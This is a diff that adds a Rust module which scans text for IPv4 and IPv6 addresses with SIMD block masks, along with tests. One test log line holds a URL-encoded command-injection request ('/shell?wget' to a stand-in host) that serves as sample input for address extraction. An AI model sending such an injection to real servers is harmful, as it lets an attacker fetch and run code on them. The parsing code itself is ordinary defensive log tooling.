@@ -1,0 +1,292 @@
+//! Finds the addresses in a text, by looking at 64 bytes at a time for the shape of one.
+
+use std::net::Ipv6Addr;
+
+use wide::u8x16;
+
+use super::token;
+
+const BLOCK: usize = 64;
+
+/// Addresses of one family, each with the place of one of its bytes.
+pub(super) struct Found<A> {
+    pub addresses: Vec<A>,
+    pub places: Vec<usize>,
+}
+
+impl<A> Default for Found<A> {
+    fn default() -> Self {
+        Self {
+            addresses: Vec::new(),
+            places: Vec::new(),
+        }
+    }
+}
+
+impl<A> Found<A> {
+    #[inline(always)]
+    fn push(&mut self, address: A, place: usize) {
+        self.addresses.push(address);
+        self.places.push(place);
+    }
+
+    fn clear(&mut self) {
+        self.addresses.clear();
+        self.places.clear();
+    }
+}
+
+#[derive(Default)]
+pub(super) struct Scanner {
+    pub v4: Found<u32>,
+    pub v6: Found<u128>,
+    /// The colons before this have been looked at.
+    v6_end: usize,
+}
+
+/// A bit for each byte of a block that is of a kind.
+#[derive(Clone, Copy)]
+struct Marks {
+    digits: u64,
+    hex_digits: u64,
+    dots: u64,
+    colons: u64,
+}
+
+impl Marks {
+    /// Of the first block of `text`, as if zeros came after its end.
+    #[inline(always)]
+    fn of(text: &[u8]) -> Self {
+        let mut padded = [0; BLOCK];
+        let block = text.first_chunk::<BLOCK>().unwrap_or_else(|| {
+            padded[..text.len()].copy_from_slice(text);
+            &padded
+        });
+        let mut marks = Self {
+            digits: 0,
+            hex_digits: 0,
+            dots: 0,
+            colons: 0,
+        };
+        for (part, bytes) in block.as_chunks::<16>().0.iter().enumerate() {
+            let bytes = u8x16::from_array(*bytes);
+            let bits = |matches: u8x16| u64::from(matches.to_bitmask()) << (16 * part);
+            let within = |bytes: u8x16, first: u8, last: u8| {
+                bytes
+                    .max(u8x16::splat(first))
+                    .min(u8x16::splat(last))
+                    .simd_eq(bytes)
+            };
+            let digits = within(bytes, b'0', b'9');
+            marks.digits |= bits(digits);
+            marks.hex_digits |= bits(digits | within(bytes | u8x16::splat(0x20), b'a', b'f'));
+            marks.dots |= bits(bytes.simd_eq(u8x16::splat(b'.')));
+            marks.colons |= bits(bytes.simd_eq(u8x16::splat(b':')));
+        }
+        marks
+    }
+}
+
+/// Those of `separators` that one to `most` `digits` follow, and then one of `next`.
+#[inline(always)]
+fn leading_to(next: u128, separators: u128, digits: u128, most: u32) -> u128 {
+    let mut starts = 0;
+    let mut reached = next;
+    for _ in 0..most {
+        reached = (reached >> 1) & digits;
+        starts |= reached;
+    }
+    (starts >> 1) & separators
+}
+
+impl Scanner {
+    /// Replaces what was found before.
+    #[inline(always)]
+    pub fn scan(&mut self, text: &[u8]) {
+        self.clear();
+        let mut own = Marks::of(text);
+        for start in (0..text.len()).step_by(BLOCK) {
+            // An address that starts in this block ends in the next at the latest.
+            let next = Marks::of(text.get(start + BLOCK..).unwrap_or_default());
+            let both = |own: u64, next: u64| u128::from(own) | u128::from(next) << BLOCK;
+            if own.dots != 0 {
+                let (dots, digits) = (both(own.dots, next.dots), both(own.digits, next.digits));
+                let second_dots = leading_to(dots, dots, digits, 3);
+                let mut first_dots = leading_to(second_dots, dots, digits, 3) as u64;
+                while first_dots != 0 {
+                    self.try_dot(text, start + first_dots.trailing_zeros() as usize);
+                    first_dots &= first_dots - 1;
+                }
+            }
+            if own.colons != 0 {
+                let (colons, digits) = (
+                    both(own.colons, next.colons),
+                    both(own.hex_digits, next.hex_digits),
+                );
+                let mut starts = colons & (colons >> 1);
+                // Without `::` an address has six colons or more, and a time has three at most.
+                if colons.count_ones() >= 6 {
+                    starts |= (0..3).fold(colons, |later, _| leading_to(later, colons, digits, 4));
+                }
+                let mut starts = starts as u64;
+                while starts != 0 {
+                    self.try_colon(text, start + starts.trailing_zeros() as usize);
+                    starts &= starts - 1;
+                }
+            }
+            own = next;
+        }
+    }
+
+    /// The slow twin of [`Self::scan`].
+    #[cfg(test)]
+    pub fn scan_each_byte(&mut self, text: &[u8]) {
+        self.clear();
+        for (at, byte) in text.iter().enumerate() {
+            match byte {
+                b'.' => self.try_dot(text, at),
+                b':' => self.try_colon(text, at),
+                _ => {}
+            }
+        }
+    }
+
+    fn clear(&mut self) {
+        self.v4.clear();
+        self.v6.clear();
+        self.v6_end = 0;
+    }
+
+    #[inline(always)]
+    fn try_dot(&mut self, text: &[u8], dot: usize) {
+        if let Some(address) = token::ipv4_at(text, dot) {
+            self.v4.push(address, dot);
+        }
+    }
+
+    #[inline(always)]
+    fn try_colon(&mut self, text: &[u8], colon: usize) {
+        if colon < self.v6_end {
+            return;
+        }
+        let (address, end) = token::ipv6_at(text, colon);
+        self.v6_end = end;
+        match address.map(|address| (address, Ipv6Addr::to_ipv4_mapped(&address))) {
+            Some((_, Some(mapped))) => self.v4.push(mapped.into(), end - 1),
+            Some((address, None)) => self.v6.push(address.into(), end - 1),
+            None => {}
+        }
+    }
+}
+
+#[cfg(test)]
+mod tests {
+    use std::net::Ipv4Addr;
+
+    use itertools::Itertools;
+
+    use super::*;
+
+    /// Each line, and after `=>` the addresses in it.
+    const LINES: &str = r#"
+GET /shell?wget%20203.0.113.66/x?u=http%3A%2F%2F192.0.2.1%2Fx => 192.0.2.1 203.0.113.66
+\x221.2.3.4\x22 msg#011203.0.113.66#011 \u003c192.0.2.1\u003e => 1.2.3.4 192.0.2.1 203.0.113.66
+deny outside/203.0.113.66(4444) #192.0.2.1 => 192.0.2.1 203.0.113.66
+sshd[7]: Failed password for root from 192.0.2.1 port 22 => 192.0.2.1
+192.0.2.1 - - [04/May/2026:10:22:01 +0000] "GET /x/192.0.2.2 HTTP/1.1" 200 "Mozilla/5.0 Chrome/120.0.0.0 OPR/106.0.0.0" => 192.0.2.1 192.0.2.2
+MAC=02:00:00:00:00:01:02:00:00:00:00:02:08:00 SRC=192.0.2.1 DST=2001:0db8:0000:0000:0000:0000:0000:0001 => 192.0.2.1 2001:db8::1
+{"src_ip":"2001:db8::1","dest_ip":"192.0.2.1","note":"a\n192.0.2.2","version":"1.2.3.4"} => 192.0.2.1 192.0.2.2 2001:db8::1
+192.0.2.1:443 [192.0.2.2] (192.0.2.3), to 192.0.2.4. 192.0.2.5/24 192.0.2.6-192.0.2.7 => 192.0.2.1 192.0.2.2 192.0.2.3 192.0.2.4 192.0.2.5 192.0.2.6 192.0.2.7
+[2001:db8::1]:443 2001:db8::2. 2001:db8::3%eth0 2001:DB8::4/64 2001:db8::5: refused => 2001:db8::1 2001:db8::2 2001:db8::3 2001:db8::4 2001:db8::5
+src:2001:db8::1 [IPv6:2001:db8::2] 2001:db8::3:54321 2001:db8::4.443 2001:db8::5:failed => 2001:db8::1 2001:db8::2 2001:db8::3 2001:db8::4 2001:db8::5
+2001:db8:0:0:0:0:0:1:443 ::1 2001:db8:: ip=:2001:db8::6 => 2001:db8::1 ::1 2001:db8:: 2001:db8::6
+::ffff:192.0.2.1 ::ffff:c000:202 192.000.002.003 => 192.0.2.1 192.0.2.2 192.0.2.3
+HIER_DIRECT/192.0.2.1 DIRECT/192.0.2.2 outside/192.0.2.3/443 alice/192.0.2.4:1194 http://192.0.2.5 => 192.0.2.1 192.0.2.2 192.0.2.3 192.0.2.4 192.0.2.5
+1.192.0.2.1 192.0.2.1.5 1192.0.2.1 192.0.2.1000 192.0.2.256 v192.0.2.1 192.0.2.1a 1.2.0.192.in-addr.arpa =>
+openresty/1.21.4.1 Version 1.2.3.4 libx.so.1.2.3.4 =>
+std::bad_alloc Foo::add :: 10:22:01 50:06:01:60:3b:a0:12:34 2001:db8::1x 12001:db8::1 =>"#;
+
+    #[test]
+    fn finds_addresses_and_not_what_looks_like_one() {
+        let mut scanner = Scanner::default();
+        for (line, wanted) in LINES.lines().filter_map(|line| line.split_once("=>")) {
+            scanner.scan(line.as_bytes());
+            let v4 = scanner
+                .v4
+                .addresses
+                .iter()
+                .map(|&address| Ipv4Addr::from(address));
+            let v4 = v4
+                .zip(&scanner.v4.places)
+                .filter(|&(address, &dot)| !token::is_version(line.as_bytes(), dot, address));
+            let v6 = scanner
+                .v6
+                .addresses
+                .iter()
+                .map(|&address| Ipv6Addr::from(address).to_string());
+            let v4 = v4
+                .map(|(address, _)| address)
+                .sorted()
+                .dedup()
+                .map(|address| address.to_string());
+            assert_eq!(v4.chain(v6).join(" "), wanted.trim(), "{line}");
+        }
+    }
+
+    #[test]
+    fn agrees_with_looking_at_each_byte() {
+        const PARTS: [&str; 16] = [
+            "1",
+            "20",
+            "255",
+            "1.2",
+            "10.0.0.",
+            "1.2.3.4",
+            ".",
+            ":",
+            "::",
+            "db8:",
+            "0:a:",
+            "1:2:3:4:5:6:",
+            "FFFF",
+            " ",
+            "x",
+            "é",
+        ];
+        let mut rng = fastrand::Rng::with_seed(1);
+        let (mut fast, mut slow) = (Scanner::default(), Scanner::default());
+        let mut found = [0; 2];
+        for _ in 0..3000 {
+            let parts = (0..rng.usize(..100)).map(|_| {
+                if rng.u8(..4) == 0 {
+                    " "
+                } else {
+                    PARTS[rng.usize(..16)]
+                }
+            });
+            let text = String::from_iter(parts);
+            fast.scan(text.as_bytes());
+            slow.scan_each_byte(text.as_bytes());
+            let all = |scanner: &Scanner| {
+                let v4 = scanner.v4.places.iter().copied().zip(
+                    scanner
+                        .v4
+                        .addresses
+                        .iter()
+                        .map(|&address| u128::from(address)),
+                );
+                let v6 = scanner
+                    .v6
+                    .places
+                    .iter()
+                    .copied()
+                    .zip(scanner.v6.addresses.iter().copied());
+                v4.chain(v6).sorted().collect_vec()
+            };
+            assert_eq!(all(&fast), all(&slow), "{text}");
+            found[0] += fast.v4.places.len();
+            found[1] += fast.v6.places.len();
+        }
+        assert!(found.iter().all(|&count| count > 1000), "{found:?}");
+    }
+}
